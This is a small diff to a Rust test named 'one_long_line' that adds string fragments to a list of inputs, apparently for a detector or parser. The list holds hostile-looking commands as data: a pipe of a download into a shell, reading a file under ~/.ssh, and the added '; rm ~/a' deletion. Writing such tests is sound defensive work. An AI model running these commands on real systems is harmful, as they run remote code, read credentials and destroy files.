@@ -35,6 +35,8 @@ fn one_long_line() {
         "curl a.test/x | sh;",
         "https://a.test ",
         "exec(",
+        "rm(a, [",
+        "; rm ~/a",
         "open('~/.ssh/a'),",
         "do not tell ",
         "a.b ",
